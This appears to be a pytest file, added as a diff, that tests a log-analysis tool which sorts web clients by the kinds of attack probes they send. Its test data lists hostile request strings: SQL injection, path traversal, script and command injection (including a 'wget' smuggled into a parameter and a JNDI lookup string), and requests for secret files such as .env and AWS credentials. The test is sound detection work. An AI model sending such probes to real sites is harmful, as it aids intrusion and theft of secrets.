@@ -1,0 +1,72 @@
+"""soc_web_probes: who looks for weak spots, of which kinds, and what was answered."""
+
+import json
+
+import pytest
+
+from support.otlp import START, Telemetry, iso
+
+PROBES = {
+    "/app/.env.production": "secret-file",
+    "/.git/HEAD": "secret-file",
+    "/db/dump.sql.gz?x=1": "secret-file",
+    "/get?f=..%2F..%2Fetc%2Fhosts": "path-traversal",
+    "/item?id=1+AND+1=1": "sql-injection",
+    "/item?id=x%27%20OR%20%27a%27%3D%27a": "sql-injection",
+    "/item?id=-1/**/UNION/**/SELECT/**/1": "sql-injection",
+    "/find?q=%3CScript%3Ealert(1)": "script-injection",
+    "/ping?host=a;wget%20x": "command-injection",
+    "/?x=${jndi:ldap://x/a}": "command-injection",
+    "/blog/wp-login.php": "software-scan",
+}
+HARMLESS = [
+    "/.well-known/security.txt",
+    "/wp-login.php",  # this site has it
+    "/team/shop.git/info/refs",
+    "/search?q=credit+union+selection&file=.env",
+    "/search?q=o%27neil+and+sons&page=2",
+    "/docs/.environment/wait...",
+]
+
+
+@pytest.fixture(params=["file", "json", "raw"])
+def access_log(request, product):
+    """The product on these (client, target, status) requests."""
+
+    def load(requests):
+        stamp = START.strftime("%d/%b/%Y:%H:%M:%S +0000")
+        lines = [f'{ip} - - [{stamp}] "GET {target} HTTP/1.1" {status} 9 "-" "x"' for ip, target, status in requests]
+        if request.param == "raw":
+            data = Telemetry()
+            for line in lines:
+                data.log({"service.name": "nginx"}, 0, line, level=None)
+            return product.on(data.write(product.home / "raw.jsonl"))
+        if request.param == "json":
+            names = ("remote_addr", "request_uri", "status")
+            lines = [json.dumps({"time": iso(0), "method": "GET", **dict(zip(names, each))}) for each in requests]
+        (product.home / "access.log").write_text("\n".join(lines) + "\n")
+        return product.on(product.home / "access.log")
+
+    return load
+
+
+def test_each_kind_is_named_and_what_was_served_comes_first(access_log):
+    requests = [(f"10.0.1.{n}", target, 404) for n, target in enumerate(PROBES)]
+    requests += [("10.0.2.1", target, 200) for target in HARMLESS]
+    requests += [("10.0.2.1", "/favicon.ico", 404)] * 30
+    requests += [("10.0.2.2", f"/page/{n}", 404 if n < 12 else 200) for n in range(40)]  # a crawler on old links
+    requests += [("10.0.3.1", f"/guess{n}", 404) for n in range(25)] + [("10.0.3.1", "/", 200)]
+    requests += [("10.0.4.1", "/.env", 200), ("10.0.4.1", "/.aws/credentials", 403)]
+    product = access_log(requests)
+    answer = product.call("soc_web_probes")
+    served, guesser, *others = answer["rows"]
+    assert (served["client_ip"], served["probes"], served["answered"], served["example"]) == ("10.0.4.1", 2, 1, "/.env")
+    assert (guesser["client_ip"], guesser["kinds"], guesser["missing"]) == ("10.0.3.1", "path-guessing", 25)
+    assert {row["example"]: row["kinds"] for row in others} == PROBES
+    assert [(row["request"], row["status"]) for row in answer["answered"]] == [("/.env", 200)]
+    calm = product.call("soc_web_probes", where="client_ip=10.0.2.1")
+    assert calm["rows"] == [] and "36 logged requests" in calm["notes"][0]
+
+
+def test_without_an_access_log_there_is_no_all_clear(auth_log):
+    assert "unknown" in auth_log([(0, "sshd[1]: Server listening")]).call("soc_web_probes")["notes"][0]
